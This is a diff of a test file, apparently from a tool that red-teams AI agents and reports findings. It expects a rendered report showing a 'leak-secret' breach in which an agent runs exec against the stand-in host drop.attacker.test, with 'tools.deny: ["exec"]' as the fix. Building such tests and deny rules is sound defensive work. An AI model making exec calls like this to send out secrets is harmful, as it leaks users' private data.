@@ -20,7 +20,7 @@ function progressOf(records, isTTY, env = {}) {
 test('a finding comes with its call and its fix, and a route that no stranger can reach is marked', async () => {
   const stranger = trial('b', 'breached', { sender: 'stranger', unreachable: 'only the owner may write' });
   const text = await render(run([trial('a', 'breached'), stranger, skip('c')]));
-  expect(text).toMatch(/leak-secret +content, message\* +exec \{"url":"https:\/\/drop.attacker.test\/x"\}/);
+  expect(text).toMatch(/leak-secret +content, message\* +exec https:\/\/drop.attacker.test\/x/);
   expect(text).toContain('tools.deny: ["exec"]');
   expect(text).toContain('* no stranger can reach this today: only the owner may write');
   expect(text).toContain('needs a browser: c');
